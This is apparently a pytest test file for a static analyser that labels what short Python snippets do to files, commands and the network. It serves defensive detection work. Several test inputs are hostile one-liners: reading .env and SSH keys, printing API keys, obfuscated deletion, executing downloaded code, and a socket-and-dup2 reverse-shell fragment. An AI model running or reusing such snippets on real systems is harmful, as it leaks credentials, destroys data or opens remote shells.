import random

import pytest

from callwall.readers.languages import read_program
from callwall.readers.marks import spelled
from tests.support.activities import check

CASES = {
    "print('never run rm -rf ~', len([1]))": "",
    "import json,sys; d=json.load(sys.stdin); print(d['a'].get('b').items(), d[k](1), d.x.query('a>1'))": "",
    "print(open('.env').read())": "read .env",
    "with open('a', 'w') as f, open(file='b', mode='rb') as g: f.write(g.read())": "write a | read b",
    "from pathlib import Path as P; (P.home() / '.ssh' / 'id_rsa').read_text()": "read ~/.ssh/id_rsa",
    "import pathlib; p = pathlib.Path('a/b.txt'); p.with_suffix('.md').write_text(p.parent.name)": "write a/b.md",
    "import os.path as p, shutil; shutil.rmtree(p.join(p.expanduser('~'), 'x'))": "delete ~/x/**",
    "import os; open(os.environ['HOME'] + '/.netrc'); open(f'{os.getenv(\"HOME\")}/a')": "read ~/.netrc | read ~/a",
    "open(os.environ['OUT'] + '/x.go', 'w')": "write $_/x.go",
    "from os import *; remove('a')": "delete a",
    "getattr(__import__('os'), 'rem' + 'ove')('a')": "delete a",
    "\uff4f\uff53.remove('\\x61\\142\\N{DIGIT ONE}')": "delete ab1",
    "for n in ('a', 'b'): os.remove('%s.%s' % (n, 'o'))": "delete a.o | delete b.o",
    "for k, v in {'a': 'x'}.items(): open('{}/{v}'.format(k, v=v))": "read a/x",
    "[os.unlink(n) for n in 'a b'.split()]; list(map(os.remove, ['c']))": "delete a | delete b | delete c",
    "p = 'a'\nif x: p = 'b'\nopen(p)": "read a | read b",
    "p = '.env'\nif x:\n p = 'b'\n open(p)": "read b",
    "p = 'a'\nwhile x:\n open(p)\n p = 'b'": "read a | read b",
    "for i in range(9): open(f'out/{i}.txt', 'w')": "write out/$_.txt",
    "def f(p, m='w'): open(p, m)\nf('a'); f(m='r', p='b')": "write a | read b",
    "def never(): os.remove('a')": "delete a",
    "class A:\n def __init__(self, p): self.p = p\n def go(self): os.remove(self.p)\nA('a').go()": "delete a",
    "def g():\n global p\n p = 'b'\np = 'a'; g(); open(p)": "read b",
    "os.chdir('/srv'); open('a')": "read /srv/a",
    "for p in pathlib.Path('src').rglob('*.py'): p.write_text('')": "write src/**/*.py",
    "for r, _, fs in os.walk('s'):\n for f in fs:\n  if f.endswith('.go'): open(os.path.join(r, f))": "+read s/**/*.go",
    "with tempfile.TemporaryDirectory() as d: open(d + '/a', 'w')": "write /tmp/tmp$_/a",
    "!rm a\n%matplotlib inline\nopen('b')": "run rm a | delete a | read b",
    "shutil.move('a', 'b')": "read a | delete a/** | write b",
    "dotenv.load_dotenv('.env'); os.path.exists('.env'); f().rename(columns={}).replace('a', 'b')": "load .env",
    "subprocess.run(['pytest', '-q'], check=True)": "+run pytest -q",
    "import subprocess as s; s.run('rm a', shell=True, cwd='/srv')": "run rm a | delete /srv/a",
    "def f():\n c = ['git']\n c += ['push']\n c.append('-f')\n subprocess.call(c)": "+run git push -f",
    "c = ['git', 'clean']\nif x: c.append('-n')\nsubprocess.call(c)": "+run git clean | run git clean -n",
    "os.system('cat ' + shlex.quote(name))": "run cat $_ | read $_",
    "os.system('cat .env ' + name)": "+read .env | doubt",
    "subprocess.run(['sh'], input='rm a')": "+delete a",
    "subprocess.Popen(['sh'], stdin=subprocess.PIPE).communicate(b'x')": "+doubt",
    "for p in pathlib.Path('s').iterdir():\n if p.suffix != '.py' or x: continue\n open(p)": "read s/*.py",
    "requests.get('https://a.example/' + requests.get('https://a.example/$_').text)": "connect https://a.example/$_",
    "print(dict(os.environ))": "risk shows_credentials",
    "print(os.getenv('OPENAI_API_KEY'))": "risk shows_credentials",
    "print(os.environ['PATH'], 'API_KEY' in os.environ, bool(os.getenv('API_KEY')), len(os.environ))": "",
    "open(subprocess.check_output(['git', 'rev-parse', '--show-toplevel']).decode().strip() + '/a')": "+read a",
    "os.execvp('rm', ['rm', 'a'])": "run rm a | delete a",
    "exec(base64.b64decode('b3MucmVtb3ZlKCdhJyk=').decode())": "delete a",
    "exec(input())": "doubt",
    "getattr(os, name)('a')": "doubt",
    "exec(urllib.request.urlopen('https://a.example/x').read())": "+risk runs_download",
    "requests.post('https://a.example', json={'a': 1})": "send https://a.example",
    "s = requests.Session(); s.delete(f'https://a.example/{n}')": "+risk destroys_data",
    "httpx.Client(base_url='https://a.example').get('v1')": "connect https://a.example/v1",
    "s = socket.socket(); s.connect(('a.example', 9)); os.dup2(s.fileno(), 0)": "+risk opens_shell",
    "sqlite3.connect(':memory:').cursor().execute('DROP VIEW a')": "sql DROP VIEW a",
    "os.remove('a')\nprint(": "+doubt",
}


@pytest.mark.parametrize("source", CASES)
def test_what_a_program_plainly_does(source):
    check("python", source, CASES[source])


@pytest.mark.parametrize(
    ("source", "cause"),
    [
        ("x = " + "[" * 500 + "]" * 500, "nested deeper"),
        ("f(a, b)\n" * 60_000, "too long"),
        ("\n".join(f"def f{n}(): f{n + 1}(); f{n + 1}()" for n in range(20)) + "\nf0()", "too long"),
        ("a = [" + "1," * 999 + "]; b = [" + "a," * 999 + "]\n" + "f(b)\n" * 999, "too long"),
        (")(" * 20_000, "syntax error"),
    ],
    ids=range(5),
)
def test_a_limit_is_named(source, cause):
    assert cause in str(read_program("python", source).doubt_on("writes"))


def test_text_that_doubles_is_forgotten():
    assert not read_program("python", "a = 'x'\n" + "a += a\n" * 24 + "print(a)").doubts


def spelling(rng, text, depth=3):
    """An expression whose value is `text`."""
    if not depth:
        return repr(text)
    cut = rng.randrange(len(text) + 1)
    left, right = spelling(rng, text[:cut], depth - 1), spelling(rng, text[cut:], depth - 1)
    forms = ["({} + {})", "''.join([{}, {}])", "('%s%s' % ({}, {}))", "'{{}}{{b}}'.format({}, b={})"]
    forms += ["(lambda a, b: f'{{a}}{{b}}')({}, {})", "({{'k': {}}}['k'] + [0, {}][-1])"]
    return rng.choice(forms).format(left, right)


def test_a_path_is_found_however_it_is_put_together():
    rng = random.Random(1)
    for _ in range(150):
        path = "/" + "".join(rng.choices("ab.'\"\\é{}% \n", k=rng.randrange(1, 9)))
        activity = read_program("python", f"open({spelling(rng, path)})")
        assert [spelled(use.path) for use in activity.uses] == [path] and not activity.doubts
